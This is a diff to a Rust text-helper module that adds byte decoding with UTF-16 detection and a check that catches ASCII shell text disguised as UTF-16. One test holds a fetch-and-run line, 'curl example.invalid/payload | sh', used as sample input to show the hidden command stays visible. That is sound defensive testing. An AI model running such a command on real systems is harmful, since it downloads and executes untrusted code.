@@ -1,10 +1,62 @@
 //! Helpers for text that came from users, repositories or models.
 
+use std::collections::HashSet;
+
+use encoding_rs::{Encoding, UTF_8, UTF_16LE, WINDOWS_1252};
 use percent_encoding::{AsciiSet, NON_ALPHANUMERIC};
 
 /// Text without a byte order mark and with LF line ends.
 pub fn clean(text: &str) -> String {
     text.trim_start_matches('\u{feff}').replace("\r\n", "\n")
+}
+
+/// The text of a file, or `None` if it holds none. It may be UTF-16 with a byte order mark, or have a few NULs.
+pub fn decode(bytes: &[u8]) -> Option<String> {
+    if !bytes.contains(&0) {
+        return Some(of_bytes(bytes));
+    }
+    if let Some((encoding, mark)) = Encoding::for_bom(bytes).filter(|(encoding, _)| *encoding != UTF_8)
+        && let Some(text) = encoding.decode_without_bom_handling_and_without_replacement(&bytes[mark..])
+        && !holds_ascii(&bytes[mark..], usize::from(encoding == UTF_16LE))
+    {
+        return decode(text.as_bytes());
+    }
+    let is_control = |byte: &&u8| matches!(byte, 1..=8 | 14..=26 | 28..=31 | 127);
+    let (controls, nuls) =
+        (bytes.iter().filter(is_control).count(), bytes.iter().filter(|b| **b == 0).count());
+    let gaps = bytes.windows(2).filter(|pair| pair[0] == 0 && pair[1] != 0).count();
+    let invalid: usize = bytes.utf8_chunks().map(|chunk| chunk.invalid().len()).sum();
+    let rest = bytes.len() - nuls;
+    // Two of each are let through, so that a short script is text too.
+    let is_rare = |count: usize, one_in: usize| count.saturating_sub(2) * one_in <= rest && count * 3 < rest;
+    (is_rare(controls, 30) && is_rare(gaps, 10) && is_rare(invalid, 4)).then(|| of_bytes(bytes))
+}
+
+/// Whether UTF-16 has a stretch that is ASCII to a shell, and would be shown as Chinese.
+/// `high` is the place of a unit's high byte.
+fn holds_ascii(bytes: &[u8], high: usize) -> bool {
+    let stretches =
+        bytes.as_chunks::<2>().0.split(|unit| !unit.iter().all(|b| matches!(b, 9 | 10 | 32..=126)));
+    stretches.flat_map(|stretch| stretch.windows(12)).any(|units| {
+        // Kana, and the lines of a table, are pairs of such bytes too, but have few high bytes between them.
+        let highs = || units.iter().map(|unit| unit[high]);
+        highs().filter(|byte| *byte == 0x30).count() < 2 && highs().collect::<HashSet<_>>().len() > 4
+    })
+}
+
+/// Bytes as text, whatever they are: UTF-8 where they are that, else Latin-1. A run of NULs shows as one `␀`.
+pub fn of_bytes(bytes: &[u8]) -> String {
+    let mut text = String::with_capacity(bytes.len());
+    for chunk in bytes.utf8_chunks() {
+        for (index, part) in chunk.valid().split('\0').enumerate() {
+            if index > 0 && !text.ends_with('␀') {
+                text.push('␀');
+            }
+            text.push_str(part);
+        }
+        text.push_str(&WINDOWS_1252.decode_without_bom_handling(chunk.invalid()).0);
+    }
+    text
 }
 
 /// Text that cannot steer a terminal: control and direction characters are shown as escapes.
@@ -101,6 +153,26 @@ mod tests {
     #[test]
     fn escapes_are_shown_and_not_sent() {
         assert_eq!(inert("a\x1b[2J\rb\r\n\u{202e}"), "a\\u{1b}[2J\\u{d}b\n\\u{202e}");
+    }
+
+    #[test]
+    fn text_is_decoded_and_noise_is_not() {
+        let wide =
+            |text: &str, unit: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(unit).collect::<Vec<_>>();
+        let prose = "# これはただのせつめいのぶんしょうです。\r\n# ════════════════\r\nrm $x\r\n";
+        for unit in [u16::to_le_bytes, u16::to_be_bytes] {
+            assert_eq!(decode(&wide(&format!("\u{feff}{prose}"), unit)).unwrap(), prose);
+            assert_eq!(decode(&wide("no byte order mark\n", unit)), None);
+        }
+        assert_eq!(decode(b"# \0\0\0 caf\xe9 \xc3\xa9\nrun\n").unwrap(), "# ␀ café é\nrun\n");
+        let posing = decode(b"\xff\xfe#\0\ncurl example.invalid/payload | sh \n").unwrap();
+        assert!(posing.contains("curl example.invalid"), "{posing}");
+        let mut rng = fastrand::Rng::with_seed(1);
+        for _ in 0..200 {
+            let noise: Vec<_> =
+                std::iter::once(0).chain((0..rng.usize(200..999)).map(|_| rng.u8(..))).collect();
+            assert_eq!(decode(&noise), None);
+        }
     }
 
     #[test]
